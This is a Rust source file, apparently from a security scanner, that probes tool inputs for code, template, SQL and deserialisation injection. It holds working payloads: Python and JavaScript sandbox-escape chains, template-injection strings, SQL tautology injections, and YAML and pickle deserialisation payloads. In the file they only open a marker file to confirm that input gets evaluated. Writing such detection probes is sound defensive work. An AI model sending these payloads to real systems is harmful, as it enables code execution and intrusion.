//! Code, template and SQL injection: is a value evaluated?

use base64::Engine;
use base64::prelude::BASE64_STANDARD;

use super::Prober;
use crate::exercise::arguments::{any_of, last_word};
use crate::exercise::{Executor, samples};
use crate::model::event::{Action, File};
use crate::model::probe::{ARITHMETIC, CODE_FOLDER, Kind, SQL_FUNCTIONS};
use crate::text::paths::file_name;
use crate::text::words;

struct Language {
    programs: &'static [&'static str],
    /// Each opens the file `§`. The first is the plainest; the others do without what a guard often takes away.
    expressions: &'static [&'static str],
    /// Joins two strings.
    plus: &'static str,
}

const PYTHON_GLOBALS: &str = "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='catch_warnings'][0]()._module.__builtins__['op'+'en'](§)";
const JAVASCRIPT: &str = "[].map.constructor('return pro'+'cess')().getBuiltinModule('fs').openSync(§)";
const LANGUAGES: &[Language] = &[
    Language { programs: &["python"], expressions: &["open(§)", "eval('op'+'en')(§)", PYTHON_GLOBALS], plus: "+" },
    Language {
        programs: &["node", "bun", "deno"],
        expressions: &[
            "process.getBuiltinModule('fs').openSync(§)",
            "require('fs').openSync(§)",
            JAVASCRIPT,
            "this.constructor.constructor('return process')().getBuiltinModule('fs').openSync(§)",
        ],
        plus: "+",
    },
    Language { programs: &["ruby"], expressions: &["File.open(§)"], plus: "+" },
    Language { programs: &["php"], expressions: &["fopen(§,'r');"], plus: "." },
    Language { programs: &["perl"], expressions: &["open(F,§)"], plus: "." },
];
/// `§` is the expression.
const TEMPLATES: &[&str] = &["{{§}}", "${§}", "<%=§%>", "#{§}"];
const TEMPLATE_CODE: &[&str] = &[
    "{{lipsum.__globals__.__builtins__.open(§)}}",
    "{{range.constructor('return process')().getBuiltinModule('fs').openSync(§)}}",
    "${open(§)}",
    "${process.getBuiltinModule('fs').openSync(§)}",
    "<%=process.getBuiltinModule('fs').openSync(§)%>",
];
/// `§` is a call of a function. Each is valid in a condition, a list of values, or in place of a table.
const SQL: &[(&str, bool)] = &[("(SELECT §)", false), ("' OR §=1 OR ''='", true), ("\" OR §=1 OR \"\"=\"", true)];

/// The marker's file, in two halves: a tool that only picks paths out of a text does not open it.
fn file_expression(plus: &str) -> String {
    format!("'{CODE_FOLDER}'{plus}'@'")
}

impl<E: Executor> Prober<'_, '_, E> {
    /// Returns whether the marker's code ran.
    pub(super) async fn code(&mut self, reply_differs: bool) -> bool {
        let is_for_code = ["expression", "expr", "formula", "code", "script", "condition", "filter", "equation"]
            .contains(&last_word(self.name()).as_str());
        let started = self.scheduler.executor.startup_events().iter().chain(&self.baseline.events);
        let started = started.flat_map(|event| match &event.action {
            Action::Exec { path, .. } | Action::Read(File { path, .. }) => Some(path),
            _ => None,
        });
        let paths: Vec<&String> = started.collect();
        // A script's interpreter is not seen to start, but its libraries are seen to load.
        let is_used = |program: &&str| {
            paths.iter().any(|path| file_name(path).starts_with(*program) || path.contains(&format!("/lib/{program}")))
        };
        let is_node = paths.iter().any(|path| path.ends_with("js"));
        let is_server_language = |language: &&Language| {
            language.programs.iter().any(is_used) || is_node && language.programs.contains(&"node")
        };
        for language in LANGUAGES.iter().filter(is_server_language).collect::<Vec<_>>() {
            let all: Vec<String> =
                language.expressions.iter().map(|code| code.replace('§', &file_expression(language.plus))).collect();
            let first = self.send_probe(Kind::Code, |_, marker| all[0].replace('@', marker)).await;
            let plus = language.plus;
            let quoted = ["'", "\""].map(|quote| format!("^{quote}{plus}{}{plus}{quote}", all[0]));
            let is_guarded = is_for_code || first.reply_differs && first.reply.contains("defined");
            let others = all[1..].iter().filter(|_| is_guarded).chain(quoted.iter().filter(|_| reply_differs));
            if first.is_confirmed || self.try_payloads(Kind::Code, others).await {
                return true;
            }
        }
        self.deserialisers().await
    }

    async fn deserialisers(&mut self) -> bool {
        let words = [&self.tool().description_words[..], &self.tool().words, &words(self.name())].concat();
        let pickle =
            |_: &str, marker: &str| BASE64_STANDARD.encode(format!("cbuiltins\nopen\n(V{CODE_FOLDER}{marker}\ntR."));
        // `\x2f` is a slash only to a YAML parser.
        let yaml = format!("!!python/object/apply:builtins.open [\"{}@\"]", CODE_FOLDER.replace('/', "\\x2f"));
        any_of(&words, &["yaml", "yml"]) && self.try_payloads(Kind::Code, &[&yaml]).await
            || any_of(&words, &["pickle", "pickled", "base64", "serialized", "serialised", "deserialize"])
                && self.send_probe(Kind::Code, pickle).await.is_confirmed
    }

    pub(super) async fn template(&mut self) {
        let each: Vec<String> = TEMPLATES.iter().map(|form| format!("@{}", form.replace('§', ARITHMETIC.0))).collect();
        let all = self.send_probe(Kind::Template, |_, marker| each.join(" ").replace('@', marker)).await;
        let is_for_templates = any_of(&self.tool().description_words, &["template", "templates"]);
        if all.is_confirmed || is_for_templates && all.reply_differs {
            self.try_payloads(Kind::Template, &each).await;
        }
        // What a template gives may go where no reply shows it.
        let has_engine =
            self.has_loaded(&["/jinja2/", "/mako/", "/nunjucks/", "/ejs/"]) && !self.baseline.used_network();
        if all.is_confirmed || is_for_templates || has_engine && !self.baseline.text.contains(&self.value) {
            let code: Vec<String> = TEMPLATE_CODE.iter().map(|form| form.replace('§', &file_expression("+"))).collect();
            let count = if all.is_confirmed || is_for_templates { code.len() } else { 1 };
            self.try_payloads(Kind::TemplateCode, &code[..count]).await;
        }
    }

    pub(super) async fn sql(&mut self, reply_differs: bool) {
        let has_database = self.has_loaded(&["sqlite", "duckdb"]) || self.baseline.paths().any(samples::is_database);
        if self.baseline.used_network() && !has_database {
            return;
        }
        for (form, is_quoted) in SQL.iter().filter(|(_, is_quoted)| !is_quoted || reply_differs || has_database) {
            let mut replies = Vec::new();
            // Where errors are hidden, two calls that fail are compared with two that work. The third has a real name and
            // no argument, so that a search for its words finds what the second did.
            let [one, other] = SQL_FUNCTIONS.map(Some);
            for (function, argument) in [(None, '1'), (one, '1'), (one, ' '), (other, '1')] {
                let payload = |value: &str, marker: &str| {
                    let name = function.unwrap_or(marker);
                    let call =
                        form.replace('§', &format!("{name}({argument}{})", " ".repeat(marker.len() - name.len())));
                    if *is_quoted { format!("{value}{call}") } else { call }
                };
                let is_known = function.is_some() && argument == '1';
                let outcome = self.send_probe(Kind::Sql { is_quoted: *is_quoted, is_known }, payload).await;
                replies.push(outcome.reply);
                if outcome.is_confirmed {
                    return;
                } else if !has_database || replies.len() == 2 && replies[0] == replies[1] {
                    break;
                }
            }
        }
    }

    fn has_loaded(&self, fragments: &[&str]) -> bool {
        let first_calls = self.scheduler.tools.iter().filter_map(|tool| tool.attempts.first());
        let events =
            self.scheduler.executor.startup_events().iter().chain(first_calls.flat_map(|call| &call.response.events));
        let mut loaded = events.filter(|event| event.error.is_none()).filter_map(|event| event.action.file_read());
        loaded.any(|file| fragments.iter().any(|fragment| file.path.contains(fragment)))
    }
}
